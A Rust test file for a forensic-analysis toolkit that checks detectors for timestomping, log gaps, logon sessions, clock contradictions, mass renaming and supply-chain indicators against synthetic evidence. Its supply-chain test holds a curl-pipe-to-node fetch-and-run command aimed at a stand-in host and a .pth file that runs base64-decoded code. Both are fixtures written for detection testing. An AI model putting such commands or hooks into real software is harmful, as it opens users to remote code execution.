//! The tools that join and compare records.

use dart_synth::evtx::{Event, log};
use serde_json::{Value, json};

use crate::harness::{Desk, column};
use crate::mcp::Client;
use crate::scenes::{SYSMON, at, event, start, with};

const EXPLORER: (i64, &str) = (1, r"C:\Windows\explorer.exe");
const CMD: &str = r"C:\Windows\System32\cmd.exe";
const TOOL: &str = r"C:\Users\clerk\Downloads\viewer.exe";

fn subjects(desk: &Desk, tool: &str) -> Vec<String> {
    column(&desk.ask(tool, json!({}))["groups"], "subject")
}

/// A file table as MFTECmd writes it, from each file's folder, name, and two times of creation.
fn write_file_table(desk: &Desk, files: impl IntoIterator<Item = (&'static str, String, i64, i64)>) {
    let header = "EntryNumber,SequenceNumber,InUse,ParentEntryNumber,ParentSequenceNumber,ParentPath,FileName,Extension,\
                  FileSize,IsDirectory,Created0x10,Created0x30,LastModified0x10,LastModified0x30\n";
    let spelled = |seconds| at(seconds).strftime("%Y-%m-%d %H:%M:%S.0000000").to_string();
    let rows = files.into_iter().zip(100..).map(|((folder, name, standard, named), entry)| {
        format!("{entry},1,True,5,5,.{folder},{name},,9,False,{},{},,\n", spelled(standard), spelled(named))
    });
    desk.write("evidence/mft.csv", header.to_owned() + &rows.collect::<String>());
}

#[test]
fn without_its_source_a_tool_could_not_look() {
    let desk = Desk::new();
    desk.write("evidence/home/kim/.bash_history", "ls -l\ncd /srv\n");
    let mut client = Client::on(&desk);
    let tools = "get_anomalies detect_dns_tunneling correlate_download_to_execution get_logon_sessions get_contradictions \
                 detect_timestomping get_log_gaps scan_supply_chain_iocs detect_mass_renaming";
    for tool in tools.split_whitespace() {
        assert_eq!(client.call(tool, json!({}))["answer"], "could_not_look", "{tool}");
    }
    client.leave();
    let desk = Desk::with_intrusion();
    assert_eq!(desk.ask("get_contradictions", json!({}))["answer"], "nothing_found");
    assert_eq!(desk.ask("get_contradictions", json!({ "host": "WS02" }))["answer"], "could_not_look");
}

#[test]
fn a_download_meets_its_first_later_run() {
    let marked = |seconds, path: &str| {
        event(SYSMON, 15, seconds, json!({ "TargetFilename": format!("{path}:Zone.Identifier") }))
    };
    let script = r"C:\Users\clerk\Downloads\my notes.vbs";
    let events = [
        start(5, EXPLORER, TOOL, "viewer"),
        marked(10, TOOL),
        marked(11, script),
        marked(12, r"C:\Users\clerk\Downloads\cmd.exe"),
        start(40, EXPLORER, TOOL, "viewer"),
        start(50, EXPLORER, TOOL, "viewer"),
        start(60, EXPLORER, CMD, "cmd"),
        start(70, EXPLORER, r"C:\Windows\System32\wscript.exe", &format!("wscript \"{script}\"")),
    ];
    let pairs =
        Desk::with_lines("events.json", events).ask("correlate_download_to_execution", json!({}))["groups"]
            .take();
    assert_eq!(column(&pairs, "subject"), [TOOL, script]);
    assert_eq!(pairs[0]["measures"]["gap_seconds"], 30);
}

#[test]
fn a_pivot_follows_ties_and_leaves_the_rest() {
    let other = r"C:\Users\Public\other.exe";
    let as_system = |event| with(event, json!({ "User": r"NT AUTHORITY\SYSTEM" }));
    let connect =
        |seconds, image| event(SYSMON, 3, seconds, json!({ "Image": image, "DestinationIp": "203.0.113.9" }));
    let events = [
        as_system(start(10, EXPLORER, TOOL, "viewer anchor")),
        connect(20, TOOL),
        connect(30, other),
        start(40, EXPLORER, r"C:\Users\clerk\unrelated.exe", "unrelated"),
    ];
    let desk = Desk::with_lines("events.json", events);
    let anchor = desk.ask("search_records", json!({ "text": "anchor" }))["records"][0]["ref"].take();
    let whole = desk.ask("pivot_from_record", json!({ "ref": anchor }));
    let reached = [r"\users\clerk\downloads\viewer.exe", "{10}", "203.0.113.9", r"\users\public\other.exe"];
    assert_eq!(
        (column(&whole["groups"], "value"), &whole["derived"]["is_complete"]),
        (reached.map(String::from).into(), &json!(true))
    );
    let near = desk.ask("pivot_from_record", json!({ "ref": anchor, "rounds": 1 }));
    assert_eq!((&near["total"], &near["derived"]["is_complete"]), (&json!(2), &json!(false)));
}

#[test]
fn a_reused_logon_id_is_a_new_session() {
    let logon = |id, seconds, user| {
        event(
            "Security",
            id,
            seconds,
            json!({ "TargetUserName": user, "TargetLogonId": "0x5a1", "LogonType": 10 }),
        )
    };
    let run = |seconds| with(start(seconds, EXPLORER, CMD, "cmd"), json!({ "LogonId": "0x5a1" }));
    let boot = event("Security", 4608, 500, json!({}));
    let events = [
        logon(4624, 0, "kim"),
        run(10),
        run(20),
        logon(4634, 90, "kim"),
        logon(4624, 200, "lee"),
        run(210),
        boot,
        run(510),
    ];
    let desk = Desk::with_lines("events.json", events);
    desk.write(
        "evidence/auth.log",
        "2024-03-01T10:00:00Z web sshd[7]: Accepted password for ana from 10.1.1.5 port 4 ssh2\n\
         2024-03-01T10:05:00Z web sshd[7]: pam_unix(sshd:session): session closed for user ana\n",
    );
    let sessions = desk.ask("get_logon_sessions", json!({}))["groups"].take();
    let told = |it: &Value| {
        json!([it["subject"], it["measures"]["processes"], it["measures"]["seconds"], it["ended"]])
    };
    let told: Value = sessions.as_array().unwrap().iter().map(told).collect();
    assert_eq!(told, json!([["kim", 2, 90, true], ["lee", 1, 10, false], ["ana", 0, 300, true]]));
    assert_eq!(desk.ask("get_logon_sessions", json!({ "user": "LEE" }))["total"], 1);
}

#[test]
fn contradictions_are_recorded_and_left_open() {
    let shifted = |event| with(event, json!({ "UtcTime": "2024-03-01 14:00:10.000", "Hashes": "SHA256=AB" }));
    let gone = r"C:\Users\clerk\Downloads\gone.exe";
    let set_back = json!({ "PreviousTime": at(7_200).to_string(), "NewTime": at(0).to_string() });
    let events = [
        shifted(start(10, EXPLORER, CMD, "cmd")),
        shifted(start(11, EXPLORER, TOOL, "viewer")),
        start(12, EXPLORER, gone, "gone"),
        event("Security", 4616, 0, set_back),
        // With half of its times right, the export is not corrected on reading.
        event(SYSMON, 5, 13, json!({ "UtcTime": "2024-03-01 09:00:13.000" })),
        event(SYSMON, 5, 14, json!({ "UtcTime": "2024-03-01 09:00:14.000" })),
    ];
    let desk = Desk::with_lines("events.json", events);
    write_file_table(
        &desk,
        [
            (r"\Users\clerk", "Downloads".into(), 0, 0),
            (r"\Users\clerk\Downloads", "viewer.exe".into(), 900, 900),
        ],
    );
    let found = desk.ask("get_contradictions", json!({}))["groups"].take();
    assert_eq!(
        column(&found, "kind"),
        ["clock_error", "clock_set_back", "ran_before_created", "absent_file", "two_names"]
    );
    assert_eq!([&found[0]["measures"]["minutes"], &found[1]["measures"]["minutes"]], [300, 120]);
    desk.alerts(&[]);
    assert_eq!(column(&desk.json("run/findings.json")["contradictions"], "status"), ["unresolved"; 5]);
}

#[test]
fn one_backdated_program_is_a_lead_and_an_installers_batch_is_not() {
    let times = json!({ "CreationUtcTime": "2019-01-01 00:00:00.000", "PreviousCreationUtcTime": "2024-03-01 09:00:00.000" });
    let change = |path| {
        event(
            SYSMON,
            2,
            0,
            with(times.clone(), json!({ "ProcessGuid": "{1}", "Image": CMD, "TargetFilename": path })),
        )
    };
    let desk = Desk::with_lines("events.json", [change(TOOL), change(r"C:\Users\clerk\photo.png")]);
    let installed =
        (0..9).map(|number| (r"\Program Files\Vendor", format!("part{number}.dll"), -9_000_000, number));
    write_file_table(&desk, installed.chain([(r"\Windows", "helper.exe".into(), -9_000_000, 5_000)]));
    assert_eq!(subjects(&desk, "detect_timestomping"), [TOOL, r"\Windows\helper.exe"]);
}

#[test]
fn missing_numbers_count_only_in_a_hosts_own_log() {
    let numbered = |numbers: &[u64]| {
        let logoff = |&number: &u64| {
            let mut event = Event::new(
                "Security",
                "Microsoft-Windows-Security-Auditing",
                4634,
                at(number as i64),
                "WS01",
            );
            event.record_id = Some(number);
            event
        };
        log(&numbers.iter().map(logoff).collect::<Vec<_>>()).unwrap()
    };
    let cleared =
        with(event("Security", 1102, 0, json!({})), json!({ "Provider_Name": "Microsoft-Windows-Eventlog" }));
    let desk = Desk::with_lines("events.json", [cleared]);
    desk.write("evidence/Security.evtx", numbered(&[1, 2, 3, 7, 8]));
    desk.write("evidence/ForwardedEvents.evtx", numbered(&[1, 2, 3, 7, 8]));
    desk.write("evidence/filtered/Security.evtx", numbered(&[1, 5, 9, 30]));
    let gaps = desk.ask("get_log_gaps", json!({}))["groups"].take();
    assert_eq!(column(&gaps, "subject"), ["Security", "Security.evtx"]);
    assert_eq!(gaps[1]["measures"]["missing"], 3);
}

#[test]
fn packages_are_judged_by_what_they_do() {
    let (node, fetch) =
        (r"C:\Program Files\nodejs\node.exe", "cmd /d /s /c curl -s https://pkg.example/i | node");
    let events = [
        start(10, EXPLORER, node, r"node C:\nodejs\npm-cli.js install"),
        start(20, (10, node), CMD, "cmd /d /s /c node-gyp rebuild"),
        start(30, (10, node), CMD, fetch),
        start(40, EXPLORER, CMD, "cmd /c dir"),
    ];
    let desk = Desk::with_lines("events.json", events);
    desk.write("evidence/lib/site-packages/init.pth", "import base64; exec(base64.b64decode('cGFzcw=='))\n");
    desk.write(
        "evidence/lib/site-packages/distutils-precedence.pth",
        "import os; enabled = os.environ.get('A')\n",
    );
    assert_eq!(
        subjects(&desk, "scan_supply_chain_iocs"),
        [fetch, "cmd /d /s /c node-gyp rebuild", "lib/site-packages/init.pth"]
    );
    assert_eq!(desk.alerts(&[]).iter().filter(|title| title.starts_with("A package")).count(), 2);
}

#[test]
fn mass_renaming_is_told_from_backups() {
    let name = |number: i64, end: &str| format!("file{number}.{}{end}", ["docx", "pdf"][number as usize % 2]);
    for (end, alerts) in [(".k3x9", 1), (".bak", 0)] {
        let desk = Desk::new();
        write_file_table(&desk, (0..30).map(|number| (r"\Share", name(number, end), number, number)));
        assert_eq!(desk.alerts(&[]).len(), alerts, "{end}");
    }
    let rename = |number: i64| {
        let row = |step, name: String, reason| {
            format!(
                "{name},,{number},1,5,5,.\\Share,{},2024-03-01 09:00:{number:02},{reason},Archive\n",
                number * 2 + step
            )
        };
        row(0, name(number, ""), "RenameOldName") + &row(1, format!("{number}.k3x9"), "RenameNewName")
    };
    let header = "Name,Extension,EntryNumber,SequenceNumber,ParentEntryNumber,ParentSequenceNumber,ParentPath,\
                  UpdateSequenceNumber,UpdateTimestamp,UpdateReasons,FileAttributes\n";
    let desk = Desk::new();
    desk.write("evidence/journal.csv", header.to_owned() + &(10..40).map(rename).collect::<String>());
    assert_eq!(desk.ask("detect_mass_renaming", json!({}))["groups"][0]["count"], 30);
}

#[test]
fn a_file_is_inspected_within_bounds_and_only_while_the_evidence_is_open() {
    let desk = Desk::new();
    desk.write("evidence/blob", b"\x01\x02plain text\xff\xffw\0i\0d\0e\0 \0o\0n\0e\0\xff");
    desk.write("evidence/even", (0..=255).collect::<Vec<u8>>());
    let mut client = Client::on(&desk);
    let seen = client.call("inspect_file", json!({ "source": "blob", "offset": 1 }))["derived"].take();
    let strings = json!([
        { "offset": 2, "encoding": "ascii", "text": "plain text" }, { "offset": 14, "encoding": "utf-16", "text": "wide one" },
    ]);
    assert_eq!(seen["strings"], strings);
    assert!(seen["hex"][0].as_str().unwrap().starts_with("02706c"));
    assert_eq!(client.call("inspect_file", json!({ "source": "even" }))["derived"]["entropy"], 8.0);
    let refused = [
        json!({ "source": "../run/audit.jsonl" }),
        json!({ "source": "blob", "length": 1 << 30 }),
        json!({ "source": "blob", "offset": 99 }),
    ];
    for arguments in refused {
        assert!(client.call("inspect_file", arguments)["error"].is_string());
    }
    client.leave();
    assert!(
        desk.agent(&["call", "inspect_file", r#"{"source": "blob"}"#, "run"]).ok().contains("could_not_look")
    );
}
